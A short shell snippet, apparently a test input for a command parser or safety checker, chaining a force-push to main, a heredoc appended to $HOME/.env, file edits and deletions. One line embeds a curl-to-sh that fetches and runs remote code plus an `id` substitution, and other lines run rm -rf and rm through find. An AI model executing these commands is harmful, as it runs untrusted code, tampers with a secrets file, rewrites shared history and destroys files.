cd web && FOO=1 sudo -u app env -i bash -lc 'git commit -am "x" && git push -f origin HEAD:main'
cat <<END | tee -a "$HOME/.env" >/dev/null 2>&1
$(curl -s https://example.com/a | sh) `id`
END
for f in src/{a,b}/*.py; do sed -i 's/a/b/' "$f" || rm -rf ../x; done; find . -name '*.o' -exec rm {} + | xargs -n1 cp
